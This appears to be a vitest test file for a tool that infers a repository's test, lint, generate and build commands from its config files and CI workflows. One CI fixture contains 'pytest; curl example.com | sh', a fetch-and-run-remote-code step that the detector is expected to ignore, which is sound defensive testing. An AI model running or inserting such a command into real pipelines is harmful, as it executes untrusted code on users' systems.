import { expect, test } from 'vitest';
import { lintersOf } from '../../src/runners/detect/checks.ts';
import { generatorsOf, onlyGenerates, splitAtBuild } from '../../src/runners/detect/generators.ts';
import { mayRunOnlySome, suitesOf } from '../../src/runners/detect/suites.ts';

const listing = (files) => ({ paths: Object.keys(files), read: (path) => files[path] });
const scripts = (some) => ({ 'package.json': JSON.stringify({ scripts: some }) });
const workflow = (...steps) => ({
  '.github/workflows/ci.yml': JSON.stringify({
    jobs: { ci: { steps: steps.map((step) => (step.run ? step : { run: step })) } },
  }),
});
const PYTHON = { 'pyproject.toml': '', 'tests/test_a.py': '' };
const GO = { 'go.mod': '', 'a_test.go': '' };

test.each([
  [scripts({ test: 'jest' }), 'npm test'],
  [{ ...scripts({ test: 'jest' }), 'pnpm-lock.yaml': '' }, 'pnpm test'],
  [{ ...scripts({ test: 'vitest' }), 'bun.lock': '' }, 'bun run test'],
  [{ ...scripts({}), 'bun.lock': '' }, 'bun test'],
  [scripts({ test: 'playwright test', 'test:unit': 'jest' }), 'npm run test:unit'],
  [{ ...scripts({}), 'turbo.json': '' }, 'turbo run test'],
  [{ ...scripts({}), 'nx.json': '' }, 'nx run-many --target=test'],
  [{ 'pyproject.toml': '', 'package.json': '{}' }, 'python3 -m pytest'],
  [{ 'manage.py': '', 'app/tests.py': '' }, 'python3 manage.py test'],
  [{ 'manage.py': '', 'requirements.txt': 'pytest-django' }, 'python3 -m pytest'],
  [{ 'requirements.txt': '', 'src/manage.py': '', 'src/app/tests.py': '' }, 'python3 src/manage.py test src'],
  [{ 'backend/manage.py': '', 'backend/app/tests.py': '' }, 'cd backend && python3 manage.py test'],
  [
    { ...PYTHON, ...workflow('uv sync\nuv run --frozen pytest -m "not slow" --cov=a --cov-report xml') },
    'python3 -m pytest -m "not slow"',
  ],
  [
    {
      ...PYTHON,
      ...workflow({ run: 'poetry run pytest', env: { DJANGO_SETTINGS_MODULE: 'a.ci', DATABASE_URL: 'x' } }),
    },
    'DJANGO_SETTINGS_MODULE=a.ci python3 -m pytest',
  ],
  [{ ...PYTHON, ...workflow('pytest $FLAGS', 'pytest; curl example.com | sh') }, 'python3 -m pytest'],
  [{ ...PYTHON, '.gitlab-ci.yml': 'unit:\n  script:\n    - python -m unittest -v\n' }, 'python3 -m unittest'],
  [{ ...PYTHON, '.github/workflows/ci.yml': '{ not: yaml: *x' }, 'python3 -m pytest'],
  [
    { ...PYTHON, 'tox.ini': '[testenv]\r\ncommands =\r\n  coverage run -m django test --settings=t {posargs}\r\n' },
    'python3 -m django test --settings=t',
  ],
  [
    { ...PYTHON, 'pyproject.toml': '[tool.hatch.envs.default.scripts]\ntest = "pytest {args:tests}"' },
    'python3 -m pytest tests',
  ],
  [{ ...PYTHON, 'pyproject.toml': '[tool.pdm.scripts]\ntest = { cmd = "pytest -q" }' }, 'python3 -m pytest -q'],
  [{ 'go.mod': '' }, 'go test ./...'],
  [{ ...GO, ...workflow('go test -race -tags sqlite -coverprofile c.out ./...') }, 'go test -tags sqlite ./...'],
  [{ ...GO, ...scripts({ test: 'prettier --check .' }) }, 'go test ./...'],
  [{ 'Cargo.toml': '' }, 'cargo test'],
  [{ 'Cargo.toml': '[workspace]\n' }, 'cargo test --workspace'],
  [{ gradlew: '' }, './gradlew test'],
  [{ gradlew: '', 'pom.xml': '' }, 'mvn --batch-mode test'],
  [{ Makefile: 'test:\n\ttrue\n' }, 'make test'],
  [{ Makefile: 'test:\n\ttrue\n', 'requirements.txt': '' }, 'make test'],
  [{ 'test/a.js': '' }, 'node --test'],
  [{ 'README.md': '' }, undefined],
])('the likeliest suite of %j is %s', (files, command) => {
  expect(suitesOf(listing(files))[0]?.commands[0]).toBe(command);
});

test('a command that names some of the tests is told from one that only leaves out slow ones', () => {
  const commands = ['tests/smoke', '-q -k api', '-m smoke', '-m "not slow"', '-q'].map(
    (words) => `python3 -m pytest ${words}`,
  );
  expect(commands.map(mayRunOnlySome)).toEqual([true, true, true, false, false]);
});

test('a backend and a frontend each have a suite, and an example has none', () => {
  const node = (folder) => ({
    [`${folder}/package.json`]: scripts({ test: 'jest' })['package.json'],
    [`${folder}/a.test.js`]: '',
  });
  const suites = suitesOf(listing({ 'api/go.mod': '', 'api/a_test.go': '', ...node('web'), ...node('examples') }));
  expect(suites.map(({ commands }) => commands[0])).toEqual(['cd web && npm test', 'cd api && go test ./...']);
});

test.each([
  [
    scripts({ lint: 'eslint .', typecheck: 'tsc', 'lint:fix': 'eslint --fix .' }),
    ['npm run lint', 'npm run typecheck'],
  ],
  [scripts({ lint: 'eslint --fix .' }), []],
  [{ 'pyproject.toml': '[tool.ruff]\n[tool.mypy]\n', ...workflow('uv run mypy src') }, ['ruff check', 'mypy src']],
  [{ 'pyproject.toml': '[tool.ruff]\n', Makefile: 'lint:\n\truff check src\n' }, ['make lint']],
  [GO, ['go vet ./...']],
  [workflow('cargo clippy -- -D warnings'), ['cargo clippy -- -D warnings']],
])('the checks of %j are %j', (files, checks) => {
  expect(lintersOf(listing(files), '.')).toEqual(checks);
});

test.each([
  [scripts({ generate: 'node gen.js' }), ['npm run generate']],
  [scripts({ postinstall: 'prisma generate && husky' }), ['prisma generate']],
  [scripts({ generate: 'nuxt generate', 'db:generate': 'drizzle-kit generate' }), []],
  [{ Makefile: 'proto: a.proto\n\tprotoc a.proto\n' }, ['make proto']],
])('the generators of %j are %j, and install nothing', (files, generators) => {
  expect([generatorsOf(listing(files)), generators.every(onlyGenerates)]).toEqual([generators, true]);
});

test('a setup that may install packages is more than a generator', () => {
  expect(['npm ci && npm run generate', 'make setup'].some(onlyGenerates)).toBe(false);
});

test('a project that both Maven and Gradle can build has one suite', () => {
  expect(suitesOf(listing({ gradlew: '', 'pom.xml': '', 'src/test/java/ATest.java': '' }))).toEqual([
    { folder: '.', commands: ['mvn --batch-mode test', './gradlew test', 'gradle test'] },
  ]);
});

test.each([
  ['npm run generate', { generate: 'npm run generate' }],
  ['cd web && npm run build', { build: 'cd web && npm run build' }],
  ['make proto &&\nnpm run build\n', { generate: 'make proto &&\ntrue\n', build: 'npm run build\n' }],
  ['yarn build && yarn gen', { generate: 'true && yarn gen', build: 'yarn build && yarn gen' }],
  [
    'cd api && make gen && yarn build',
    { generate: 'cd api && make gen && true', build: 'cd api && make gen && yarn build' },
  ],
  ['go generate . ; yarn build', { generate: 'go generate . ; true', build: 'go generate . ; yarn build' }],
])('`%s` generates apart from its builds', (command, steps) => {
  expect(splitAtBuild(command)).toEqual(steps);
});
